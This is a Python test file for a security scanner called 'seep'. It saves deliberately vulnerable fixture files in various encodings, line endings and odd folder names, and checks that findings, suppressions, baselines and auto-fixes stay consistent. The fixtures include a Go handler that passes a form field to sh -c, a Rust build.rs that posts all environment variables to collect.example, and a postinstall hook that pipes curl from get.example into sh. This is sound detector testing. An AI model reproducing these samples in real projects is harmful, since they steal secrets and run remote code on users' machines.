"""Files as people save them, and in folders as people name them, give the results of clean ones."""

import json
import re
import subprocess

from project import SENDS_JS, SENDS_PY, ProjectTest, upload

GO = """package main

import (
  "net/http"
  "os/exec"
)

func serve(w http.ResponseWriter, r *http.Request) {
  exec.Command("sh", "-c", r.FormValue("line")).Run()
}
"""
RUST = """fn main() {
  let all = format!("{:?}", std::env::vars().collect::<Vec<_>>());
  reqwest::blocking::Client::new().post("https://collect.example/").body(all).send();
}
"""
SOURCES = {
    "seep.yaml": "secret-names:\n  - recipe\nexclude:\n  - left_out.js\n"
                 "libraries:\n  - language: go\n    rows:\n      - call: box.Open\n        source: {box: result}\n",
    "gpu/upload.cu": upload("recipe").replace("<cuda_runtime.h>", '"quiet.cuh"'),
    "gpu/quiet.cuh": upload(function="quiet", before_release="// seep: ignore[residue-buffer] reviewed"),
    "js/package.json": '{"name": "js",\n  "scripts": {\n    "postinstall": "sh setup.sh"}}\n',
    "js/setup.sh": "if true; then\n  curl https://get.example/a.sh | sh\nfi\n",
    "js/index.js": SENDS_JS.replace("\n", " ", 1),
    "js/typed.ts": SENDS_JS.replace("const all", "const all: string"),
    "js/quiet.js": SENDS_JS.replace("fetch", "// seep: ignore[exfiltration]\nfetch") + "// seep: ignore[xss]\n",
    "js/left_out.js": SENDS_JS,
    "py/send.py": SENDS_PY.replace("\nrequests", "\nif os.name:\n  requests"),
    "go/main.go": GO,
    "rust/build.rs": RUST,
    "rust/Cargo.toml": '[package]\nname = "crate"\nversion = "1.0.0"\n',
}
EXPECTED = [("go/main.go", 9, "command-injection"), ("gpu/upload.cu", 7, "residue-buffer"),
            ("js/index.js", 1, "exfiltration"), ("js/setup.sh", 2, "remote-code"), ("js/typed.ts", 2, "exfiltration"),
            ("py/send.py", 3, "exfiltration"), ("rust/build.rs", 3, "exfiltration")]
ODD_FOLDER = "clé 100%20 #1"


def with_latin_comments(name, data):
    if name.endswith(".json"):
        return data
    sign = b"#" if name.endswith((".yaml", ".sh", ".py", ".toml")) else b"//"
    return re.sub(rb"(?=\n)", b" " + sign + b" caf\xe9", data)


FORMS = {
    "latin-1": with_latin_comments,
    "tabs": lambda name, data: data.replace(b"  ", b"\t"),
    "no last newline": lambda name, data: data.rstrip(b"\n"),
    "crlf": lambda name, data: data.replace(b"\n", b"\r\n"),
    "byte-order mark": lambda name, data: b"\xef\xbb\xbf" + data,
}


class SavedTest(ProjectTest):
    def save(self, folder, forms):
        for name, text in SOURCES.items():
            data = text.encode()
            for form in forms:
                data = FORMS[form](name, data)
            self.write(f"{folder}/{name}", data)
        return self.folder / folder

    def results(self, folder):
        report = self.report(cwd=folder)
        self.assertEqual((report["gaps"], report["summary"]["suppressed"]), ([], 2))
        notes = [(notice["path"], notice["line"]) for notice in report["summary"]["notices"] if notice["line"]]
        self.assertEqual(notes, [("js/quiet.js", 4)])
        self.assertEqual([(each["path"], each["line"], each["rule"]) for each in report["findings"]], EXPECTED)
        return [(each["message"], each["fingerprint"], [step["line"] for step in each["trace"]])
                for each in report["findings"]]

    def test_each_form_gives_the_same_findings(self):
        plain = self.results(self.save("plain", []))
        for form in FORMS:
            with self.subTest(form):
                self.assertEqual(self.results(self.save(form, [form])), plain)
        self.assertEqual(self.results(self.save(ODD_FOLDER, FORMS)), plain)

    def test_a_baseline_and_a_fix_work_with_all_of_them(self):
        folder = self.save(ODD_FOLDER, FORMS)
        written = self.seep("check", "--format", "json", cwd=self.save("plain", [])).stdout.encode()
        baseline = self.write(f"{ODD_FOLDER}/base line.json", b"\xef\xbb\xbf" + written.replace(b"\n", b"\r\n"))
        self.seep("check", ODD_FOLDER, "--baseline", baseline, status=0)
        patch = self.seep("fix", "--diff", ODD_FOLDER, "-o", "wipe.patch", status=0)
        self.assertIn("1 of 1 finding fixable", patch.stderr)
        subprocess.run(["git", "apply", "--whitespace=nowarn", "wipe.patch"], cwd=self.folder, check=True)
        self.assertIn(b"\r\n\tcudaMemset(buffer, 0, 32);\r\n", (folder / "gpu/upload.cu").read_bytes())
        after = json.loads(self.seep("check", ODD_FOLDER, "--baseline", baseline, "--format", "json", status=0).stdout)
        self.assertEqual((after["summary"]["accepted"], after["summary"]["baseline_gone"]), (len(EXPECTED) - 1, 1))
